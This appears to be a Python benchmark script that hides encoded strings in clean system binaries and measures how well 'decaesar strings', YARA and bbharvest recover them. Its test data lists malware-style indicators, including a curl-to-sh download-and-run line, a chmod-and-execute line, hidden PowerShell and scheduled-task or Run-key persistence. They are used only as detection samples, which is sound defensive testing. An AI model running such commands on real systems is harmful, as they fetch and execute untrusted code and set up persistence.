"""Compares `decaesar strings` with YARA and Balbuzard's bbharvest, and rewrites docs/strings.md.

The arguments are clean programs to hide strings in. By default some of this system's are taken.
"""

import json
import os
import random
import re
import shutil
import subprocess
import sys
import time
from collections.abc import Callable
from dataclasses import dataclass
from pathlib import Path

from common import BINARY, build, encrypt, hardware, held_out, memory_folder, rewrite, table

PROGRAMS = ["curl", "find", "gcc", "gpg", "grep", "openssl", "python3", "sed", "ssh", "wget"]
LIBRARIES = ["libc.so.6", "libcrypto.so.3", "libsqlite3.so.0", "libstdc++.so.6"]
# bbharvest takes minutes for a megabyte, so it reads only this many of the clean bytes.
SAMPLE = 256 << 10
PLANTED_FOR_EACH_WAY = 100
# Each planted string lies at the start of a slice of the programs that has this many bytes.
SLICE = 256

# YARA finds only what it is told to look for. These are common in prose, URLs, paths and commands.
YARA_WORDS = [" the ", " and ", " that ", " for ", " with ", "http:", "https:", ".exe", "/bin/"]
YARA_WORDS += ["/etc/", "/tmp/", "/var/", "Windows"]

# These are model-written, and their hosts are reserved for examples.
TECHNICAL = [
    "http://update.example.org/gate.php?id=",
    "https://cdn.example.com/files/payload.bin",
    "http://203.0.113.47:8080/panel/login.php",
    "https://paste.example.net/raw/x7Kq9zLm",
    "ftp://mirror.example.net/pub/tools.zip",
    r"C:\Windows\System32\drivers\etc\hosts",
    r"C:\Users\Public\Documents\helper.exe",
    r"%APPDATA%\Microsoft\Windows\Start Menu",
    r"SOFTWARE\Microsoft\Windows\CurrentVersion\Run",
    "/etc/cron.daily/system-update",
    "/home/user/.config/autostart/agent.desktop",
    "/var/tmp/.cache/worker.pid",
    r"cmd.exe /c copy /y report.txt D:\backup",
    "powershell -NoProfile -WindowStyle Hidden",
    "schtasks /create /sc minute /tn Updater",
    "curl -fsSL http://example.org/i.sh | sh",
    "tar czf /tmp/logs.tgz /var/log",
    "chmod +x /tmp/run && /tmp/run",
    "SELECT * FROM Win32_ComputerSystem",
    "Mozilla/5.0 (Windows NT 10.0; Win64; x64)",
]

WAYS: dict[str, Callable[[str, int], bytes]] = {
    "XOR": lambda text, key: bytes(byte ^ key for byte in text.encode()),
    "XOR, UTF-16": lambda text, key: bytes(byte ^ key for byte in text.encode("utf-16-le")),
    "addition": lambda text, key: bytes((byte + key) % 256 for byte in text.encode()),
    "rotated bits": lambda text, key: bytes(b * 257 >> key % 7 + 1 & 255 for b in text.encode()),
    "a shift": lambda text, key: encrypt(text, key % 25 + 1).encode(),
}


@dataclass
class Tool:
    name: str
    command: list[str]
    # The offsets of the hits in the tool's output.
    offsets: Callable[[str], list[int]]
    is_slow: bool = False


@dataclass
class Planted:
    row: str
    place: range


def program(name: str) -> str:
    path = f"{Path(sys.executable).parent}{os.pathsep}{os.environ['PATH']}"
    return shutil.which(name, path=path) or sys.exit(f"{name} is missing")


def clean_programs() -> bytes:
    paths = [Path(path) for path in sys.argv[1:]]
    if not paths:
        paths = [Path(path) for name in PROGRAMS if (path := shutil.which(name, path=os.defpath))]
        paths += [path for name in LIBRARIES for path in Path("/usr/lib").glob(f"*/{name}")]
    return b"".join(path.read_bytes() for path in paths)


def hex_offsets(pattern: str) -> Callable[[str], list[int]]:
    return lambda output: [int(offset, 16) for offset in re.findall(pattern, output, re.MULTILINE)]


def json_offsets(output: str) -> list[int]:
    return [json.loads(line)["offset"] for line in output.splitlines()]


def tools(folder: Path) -> list[Tool]:
    words = "\n".join(f'$ = "{word}" xor(1-255) ascii wide' for word in YARA_WORDS)
    rule = folder / "words.yar"
    rule.write_text(f"rule words {{ strings:\n{words}\ncondition: any of them }}")
    harvest = [program("bbharvest"), "-t", "xor,add,rol"]
    return [
        Tool("decaesar", [BINARY, "strings", "--format", "jsonl"], json_offsets),
        Tool("YARA", [program("yara"), "-w", "-s", str(rule)], hex_offsets(r"^0x(\w+):")),
        Tool("bbharvest", harvest, hex_offsets(r": at ([0-9A-F]{8}) "), is_slow=True),
    ]


def run(command: list[str], path: Path, rounds: int = 1) -> tuple[str, float]:
    """The output of `command` on `path`, and its shortest time in seconds."""
    output = path.with_suffix(".out")
    times = []
    for _ in range(rounds):
        with output.open("wb") as file:
            started = time.perf_counter()
            subprocess.run([*command, str(path)], stdout=file, check=True)
            times.append(time.perf_counter() - started)
    return output.read_text("latin-1"), min(times)


def slices(clean: bytes, count: int, size: int, rng: random.Random) -> list[bytes]:
    starts = (rng.randrange(len(clean) - size) for _ in range(count))
    return [clean[start : start + size] for start in starts]


def plant(clean: bytes, rng: random.Random) -> tuple[bytes, list[Planted]]:
    """Random slices of the programs with a string in each, and no NULs put around the strings."""
    pool = [line for line in held_out("en-sentences") if line.isascii() and len(line) >= 60]
    cases = [
        (f"sentences, {way}", way, rng.choice(pool)[: rng.randint(24, 60)])
        for way in WAYS
        for _ in range(PLANTED_FOR_EACH_WAY)
    ]
    for way in WAYS:
        cases += [("URLs, paths and commands", way, text) for text in TECHNICAL]
        short = [rng.choice(pool)[: rng.randint(16, 23)] for _ in TECHNICAL]
        cases += [("sentences of 16 to 23 characters", way, text) for text in short]
    host = bytearray(b"".join(slices(clean, len(cases), SLICE, rng)))
    planted = []
    for number, (row, way, text) in enumerate(cases):
        hidden = WAYS[way](text, rng.randint(1, 255))
        start = number * SLICE + SLICE // 4
        host[start : start + len(hidden)] = hidden
        planted.append(Planted(row, range(start, start + len(hidden))))
    return bytes(host), planted


def recall(offsets: list[int], planted: list[Planted], row: str) -> str:
    """The share of the row's strings with a hit that starts inside them, or just before."""
    places = [string.place for string in planted if string.row == row]
    found = sum(any(place.start - 16 <= at < place.stop for at in offsets) for place in places)
    return f"{found / len(places):.0%}"


def rate(size: int, seconds: float) -> str:
    megabytes = size / seconds / 1e6
    return f"{megabytes:,.0f}" if megabytes >= 10 else f"{megabytes:.2g}"


def main() -> None:
    build()
    rng = random.Random(1)
    clean = clean_programs()
    host, planted = plant(clean, rng)
    rows = list(dict.fromkeys(string.row for string in planted))
    with memory_folder() as name:
        folder = Path(name)
        (folder / "planted").write_bytes(host)
        (folder / "clean").write_bytes(clean)
        (folder / "sample").write_bytes(b"".join(slices(clean, SAMPLE // 4096, 4096, rng)))
        columns = {}
        for tool in tools(folder):
            offsets = tool.offsets(run(tool.command, folder / "planted")[0])
            path = folder / ("sample" if tool.is_slow else "clean")
            output, seconds = run(tool.command, path, 1 if tool.is_slow else 5)
            size = path.stat().st_size
            columns[tool.name] = [
                *(recall(offsets, planted, row) for row in rows),
                f"{len(tool.offsets(output)) * 1e7 / size:,.1f}",
                rate(size, seconds),
            ]
        gnu_seconds = run([program("strings"), "-a"], folder / "clean", 5)[1]
    labels = [*rows, "hits in 10 MB of clean programs", "MB/s"]
    figures = table(["", *columns], zip(labels, *columns.values(), strict=True))
    setting = (
        f"The clean programs have {len(clean) / 1e6:.0f} MB, which GNU `strings` reads at "
        f"{rate(len(clean), gnu_seconds)} MB/s.\nMeasured on {hardware()}."
    )
    print(f"{figures}\n\n{setting}")
    rewrite("strings.md", {"rivals": f"{figures}\n\n{setting}"})


if __name__ == "__main__":
    main()
